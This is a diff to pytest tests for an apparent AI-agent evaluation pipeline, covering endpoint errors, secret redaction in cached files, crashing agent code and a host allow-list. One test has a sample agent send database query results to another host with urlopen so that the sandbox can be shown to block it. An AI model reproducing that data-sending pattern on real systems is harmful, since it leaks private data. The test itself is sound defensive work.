@@ -3,6 +3,8 @@
 import asyncio
 import copy
 import time
+from concurrent.futures import ThreadPoolExecutor
+from urllib.request import urlopen
 
 import pytest
 
@@ -92,6 +94,8 @@ def test_an_endpoint_is_asked_with_its_headers_and_its_files_make_it_stale(shops
         assert request["headers"]["authorization"] == "Bearer k3y-of-the-agent"
         if "each order" in request["question"]:
             return Raw(500, b"")
+        if "future" in request["question"]:
+            return Raw(200, {"sql": None, "error": "the model is overloaded"})
         return replies.get(request["text"], [Raw(200, b"ANSWER: unanswerable", {"Content-Type": "text/plain"})]).pop(0)
 
     monkeypatch.setenv("AGENT_KEY", "k3y-of-the-agent")
@@ -99,17 +103,66 @@ def test_an_endpoint_is_asked_with_its_headers_and_its_files_make_it_stale(shops
     (shops.folder / "prompts/one.txt").write_text("Be brief.")
     with Endpoint(script) as server, (shops.folder / "ehr.toml").open("a") as file:
         headers = 'headers = { Authorization = "Bearer ${AGENT_KEY}" }'
-        print(f'[agents.mine]\nurl = "{server.url}"\n{headers}\nfiles = ["prompts"]', file=file, flush=True)
+        print(f'[agents.mine]\nurl = "{server.url}?k=s3cret"\n{headers}\nfiles = ["prompts"]', file=file, flush=True)
         results = ehr_pipeline.run(**ONLY)
     assert endings(results.cells) == {
         "orders": ("answered", 1),
         "items": ("error", None),
         "days": ("answered", 0),
-        "today": ("answered", 0),
+        "today": ("error", None),
         "phone": ("answered", 1),
     }
-    assert results.cells["cost_usd"].sum() == 0.5
+    assert results.cells["cost_usd"].sum() == 0.5 and results.cells["cost_usd"].null_count() == 4
+    assert not [path for path in shops.folder.glob(".ehr/**/*") if path.is_file() and b"s3cret" in path.read_bytes()]
     (shops.folder / "prompts/one.txt").write_text("Be right.")
-    assert shops.states()["stale", "agent changed"] == 4
+    assert shops.states()["stale", "agent changed"] == 3
     with pytest.raises(EhrError, match=r"would send them to agents\.invalid"):
         ehr_pipeline.run(**ONLY, agents={"mine": {"url": "https://agents.invalid/ask"}})
+
+
+CONFIGURED = """
+import os
+import helper
+
+async def answer(question):
+    question.report_cost(0.5)
+    if "How many orders are there" in question:
+        assert "run_sql" in str(question.tools) and "order" in question.instructions("run_sql")
+        return (await question.acall("run_sql", query=helper.QUERY))["rows"]
+    if "each order" in question:
+        raise ConnectionError("its provider is down")
+    if "days" in question:
+        os._exit(1)
+    if "future" in question:
+        question.call("run_sql", query="SELECT nothing FROM nowhere")
+    while True:
+        question.call("list_tables")
+"""
+
+
+def test_a_configured_agent_runs_its_mended_code_in_a_process_that_may_crash(shops):
+    (shops.folder / "agent.py").write_text(CONFIGURED)
+    given = ONLY | {"agents": {"mine": {"python": "agent:answer"}}, "max_turns": 4, "concurrency": 1}
+    for number, score in [(2, 0), (3, 1)]:
+        (shops.folder / "helper.py").write_text(f"QUERY = 'SELECT {number}'")
+        results = ehr_pipeline.run(**given)
+        assert endings(results.cells) == {
+            "orders": ("answered", score),
+            "items": ("error", None),
+            "days": ("error", None),
+            "today": ("failed", 0),
+            "phone": ("failed", 0),
+        }
+    assert results.cells["cost_usd"].to_list() == [0.5] * 5
+    assert "raised ConnectionError: its provider is down" in " ".join(results.problems)
+
+
+def test_a_sensitive_database_is_queried_but_not_sent_to_another_host(shops, endpoint):
+    def agent(question):
+        rows = question.call("run_sql", query='SELECT count(*) FROM "order"')["rows"]
+        with ThreadPoolExecutor() as pool:
+            pool.submit(urlopen, endpoint.url, str(rows).encode()).result()
+
+    results = ehr_pipeline.run(**ONLY, agents={"mine": agent}, allow_hosts=[], concurrency=1)
+    assert results.cells.filter(status="error")["tool_calls"].to_list() == [1]
+    assert "allow_hosts does not allow" in " ".join(results.problems) and not endpoint.requests
